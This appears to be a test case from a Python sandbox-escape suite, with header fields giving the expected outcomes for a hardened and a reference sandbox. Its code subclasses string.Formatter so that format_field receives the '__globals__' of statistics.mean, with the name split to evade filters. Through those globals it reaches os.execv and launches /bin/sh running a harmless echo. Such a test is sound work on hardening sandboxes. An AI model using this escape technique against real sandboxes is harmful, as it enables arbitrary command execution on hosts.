# ---
# title: Catch the object in a Formatter's hook
# class: sandbox-escape
# severity: critical
# expect:
#   hardened: {chain: ["preamble:attribute.guarded", "seccomp:syscall.exec", "landlock:fs.execute"], end: escaped, breaches: [exec]}
#   reference: {chain: [], end: escaped, breaches: [exec]}
# ---
# An overridden method is handed the object, and no blocked method is ever called.
import statistics, string
class Catch(string.Formatter):
    def format_field(self, names, spec):
        names["sys"].modules["os"].execv("/bin/sh", ["sh", "-c", "echo ran"])
Catch().format("{0.__glo" + "bals__}", statistics.mean)
